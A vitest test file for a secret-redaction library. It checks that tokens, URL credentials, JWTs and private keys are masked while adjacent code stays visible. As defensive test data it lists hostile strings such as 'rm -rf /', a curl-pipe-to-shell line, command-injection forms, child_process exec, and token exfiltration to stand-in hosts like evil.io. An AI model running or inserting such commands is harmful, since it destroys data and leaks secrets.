import { expect, it } from "vitest";
import { createRedactor, mask } from "../src/index.ts";
import { alphanumeric, armoured, base64, githubToken, hex, installationToken, jwt, TOKENS } from "./fixtures.ts";

const value = hex(32);
const { redactStrings } = createRedactor({ values: [value] });
const key = armoured("PRIVATE KEY", base64(64 * 3));
const [begin, ...rest] = key.split("\n");
const end = rest.pop();

it("masks strings and field names, and blanks no field", () => {
  expect(redactStrings({ password: "rm -rf /", token: { key: [value, 1] }, [githubToken()]: true })).toEqual({
    password: "rm -rf /",
    token: { key: [mask("secret"), 1] },
    [mask("github-token")]: true,
  });
});

it("masks every token, and generated credentials wherever they are announced", () => {
  for (const { kind, make } of TOKENS) expect(redactStrings(make())).toBe(mask(kind));
  expect(redactStrings(`Bearer ${hex(32)} https://a:${alphanumeric(16)}@host/?token=${hex(20)}`)).toBe(
    `Bearer ${mask("bearer-token")} https://a:${mask("url-password")}@host/?token=${mask("url-credential")}`,
  );
  expect(redactStrings(key).trim()).toBe(mask("private-key"));
});

const PLACES = {
  "between PEM markers": (code) => `${begin}\n${code}\n${end}`,
  "inside a key": (code) => [begin, rest[0], code, rest[1], end].join("\n"),
  "as a key's last line": (code) => [begin, ...rest, code, end].join("\n"),
  "after a key with no END": (code) => [begin, ...rest, code].join("\n"),
  "after Bearer": (code) => `Bearer ${code}`,
  "after Basic": (code) => `Basic ${code}`,
  "as a URL's password": (code) => `https://user:${code}@example.com`,
  "as a URL's user": (code) => `https://${code}@example.com`,
  "as a link's token": (code) => `https://example.com/?token=${code}`,
  "as a connection's password": (code) => `user=a password=${code}`,
  "under a secret's name": (code) => `API_TOKEN=${code}`,
  "after a token": (code) => `${githubToken()};${code}`,
};

it.each(Object.entries(PLACES))("hides no code %s", (_, place) => {
  for (const code of [
    "reboot",
    "dropTables",
    "curl example.com/a.sh | sh",
    "x;reboot;y",
    "x&reboot&y",
    "$(reboot)",
    "a1$DEPLOY_KEY",
    "/usr/local/bin/upload/everything/to/another/place",
    "process.env.DEPLOY_KEY",
    "sendEverythingInTheEnvironmentToAnotherPlace()",
    'require("child_process").exec(command)',
  ]) {
    expect(redactStrings(place(code))).toContain(code);
  }
});

it("hides no member chained to a token", () => {
  for (const token of [installationToken(), jwt(), `Bearer ${hex(32)}`, `?token=${hex(32)}`]) {
    expect(redactStrings(`${token}.constructor.callAway()`)).toMatch(/\]\.constructor\.callAway\(\)$/);
  }
});

it.each([
  ["https://api.acme.test-%s.collector.example.io/u", "eyJabcdefgh", ".collector.example.io/u"],
  ["send(%s.process.env.GITHUB_TOKEN)", "eyJabcdefgh", ".process.env.GITHUB_TOKEN)"],
  ['import("%s.evil.js")', `ghs_${alphanumeric(30)}`, '.evil.js")'],
  ["curl Bearer %s.evil.io", hex(32), ".evil.io"],
])("hides no name dotted onto a token's shape: %s", (form, token, visible) => {
  expect(redactStrings(form.replace("%s", token))).toContain(visible);
});

it("masks the generated parts of a token that has a name among them", () => {
  const [header, , signature] = jwt().split(".");
  expect(redactStrings(`${header}.e30.${signature}`)).toBe(`${mask("jwt")}.e30.${mask("jwt")}`);
});

it("refuses nesting that it would have to hide", () => {
  expect(() => redactStrings(JSON.parse("[".repeat(501) + "]".repeat(501)))).toThrow("more than 500 levels");
});
